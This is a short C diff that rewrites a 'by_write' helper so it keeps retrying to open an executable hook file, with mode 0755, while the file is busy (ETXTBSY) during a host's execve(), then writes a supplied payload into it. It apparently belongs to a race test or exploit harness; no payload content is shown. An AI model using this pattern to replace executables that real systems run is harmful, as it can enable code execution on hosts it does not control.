@@ -56,7 +56,15 @@ static void prepare(const char *payload) {
 }
 
 static void by_write(const char *payload) {
-        put(HOOK, payload, 0755);
+        int fd;
+
+        /* The kernel itself refuses a writer for the moment of the host's execve(). */
+        do
+                fd = open(HOOK, O_WRONLY | O_CREAT | O_TRUNC | O_CLOEXEC, 0755);
+        while (fd < 0 && errno == ETXTBSY);
+        MUST(fd);
+        MUST(write(fd, payload, strlen(payload)));
+        close(fd);
 }
 
 static void by_rename(const char *payload) {
